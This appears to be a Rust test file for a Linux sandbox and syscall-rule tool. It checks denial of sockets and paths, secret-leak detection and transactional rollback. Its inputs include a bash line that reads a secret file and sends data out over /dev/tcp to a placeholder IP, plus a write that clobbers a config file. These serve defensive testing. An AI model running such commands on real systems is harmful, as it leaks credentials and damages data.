//! Call rules on a process that is in a transaction or a sandbox, or would have a twin.

use std::os::unix::fs::FileExt;

use super::*;
use crate::calls::subject::{hold_to, learn, quietly};
use crate::secrets::{about_secrets, arrives};

pub fn trials() -> Vec<Trial> {
    trials![with_all_on:
        a_profile_holds_in_a_transaction_and_in_a_sandbox,
        an_agent_makes_no_call_that_is_forbidden,
        a_process_has_a_twin_unless_it_is_under_call_rules,
        a_sandbox_runs_in_a_transaction,
        slow_mapping_code_fails_no_other_call,
    ]
}

fn run(within: &str, steps: &str) -> String {
    let output = shell(ROOT, &format!("{within} subject {steps}"));
    String::from_utf8(output.stdout).unwrap().replace('\n', " ")
}

fn a_profile_holds_in_a_transaction_and_in_a_sandbox() {
    sxnd::load("subject", &learn("--no-order", "libc:mkdir:tmp/own open:etc/config code"));
    for within in [TX, VIEW, DELEGATE] {
        enter(crate::harness::guest::EXT4);
        assert_eq!(quietly(|| run(within, "libc:mkdir:tmp/own code")), "ok ok ", "{within}");
        is_stopped("site", within, || {
            run(within, "anonymous:mkdir:tmp/own");
            exists("tmp/own")
        });
    }
}

fn an_agent_makes_no_call_that_is_forbidden() {
    hold_to(
        "deny = ['socket']\narguments.openat.path = ['/usr/**', '/etc/**', '/proc/**', '/run/stages/*/*/etc/config']",
    );
    for within in [VIEW, DELEGATE] {
        is_stopped("number", within, || run(within, "socket:2") != "EPERM ");
        is_stopped("path", within, || {
            run(within, "open:etc/config open:etc/secret") != "ok EPERM "
        });
    }
    // Filters of its own must not hide that it has an agent.
    is_stopped("path", "behind filters", || {
        run(DELEGATE, "filters:40 open:etc/config open:etc/secret") != "ok ok EPERM "
    });
}

fn a_process_has_a_twin_unless_it_is_under_call_rules() {
    file("vault/app.env", "PASSWORD=hunter2\n", ROOT, 0o644);
    let report = "bash -c 'read line < vault/app.env; echo report > /dev/tcp/192.0.2.2/9000'";
    for within in ["", TX, VIEW, DELEGATE] {
        assert_eq!(arrives(ROOT, &format!("{within} {report}")), b"report\n", "{within}");
    }
    sxnd::load("bash", "scope.programs = ['/usr/bin/bash']\ncalls.deny = ['mkdir']");
    let events = Events::from_now();
    assert_eq!(quietly(|| arrives(ROOT, report)), b"");
    assert_eq!(about_secrets(&events)[0].twin.as_deref(), Some("call-rules"));

    // Nor can its read be swapped. The real secret would cut it off.
    sxnd::load("keep", &format!("[secrets]\n{PATHS}\non_leak = 'swap'\nswap_at = 'read'"));
    let events = Events::from_now();
    assert_eq!(arrives(ROOT, report), b"report\n");
    let event = about_secrets(&events).remove(0);
    assert_eq!((&*event.action, event.operation.as_deref()), ("denied", Some("read")));
    assert_eq!(event.twin.as_deref(), Some("call-rules"));
}

fn a_sandbox_runs_in_a_transaction() {
    for within in [VIEW, DELEGATE] {
        let work = format!(
            "cd tmp; {TX} {within} sh -c 'echo a >> made; echo harm > ../etc/config; exit CODE'"
        );
        assert!(!sh(ROOT, &work.replace("CODE", "1")) && !exists("tmp/made"));
        must(&work.replace("CODE", "0"));
        assert!(holds("tmp/made", "a\n") && !config_changed());
        fs::remove_file("tmp/made").unwrap();
    }
}

/// A task that is put aside while it makes its storage keeps all others on that CPU from theirs, on
/// 6.1.
fn slow_mapping_code_fails_no_other_call() {
    sxnd::load("subject", &learn("--no-order", "dlopen:libz.so.1 dlopen:libz.so.1"));
    sxnd::load("keep", &format!("[secrets]\n{PATHS}\ntwin = false"));
    let misses = || sxnd::status().blind_spots["no_storage"];
    let before = misses();
    // Each write of a tainted process needs its storage.
    let interrupter = spawn(ROOT, || {
        must("taskset --pid 1 $PPID; chrt --fifo --pid 1 $PPID");
        let secret = fs::read("vault/key")?;
        let copy = File::create("tmp/copy")?;
        while !exists("done") {
            copy.write_at(&secret, 0)?;
            std::thread::sleep(std::time::Duration::from_millis(1));
        }
        Ok(())
    });
    // Each step is a new thread.
    let results = run("taskset 1", "$(yes dlopen:libz.so.1 | head -1000)");
    fs::write("done", "").unwrap();
    assert!(interrupter.succeeds(), "an honest write has failed");
    assert!(results == "ok ".repeat(1000));
    assert_eq!(misses(), before);
}
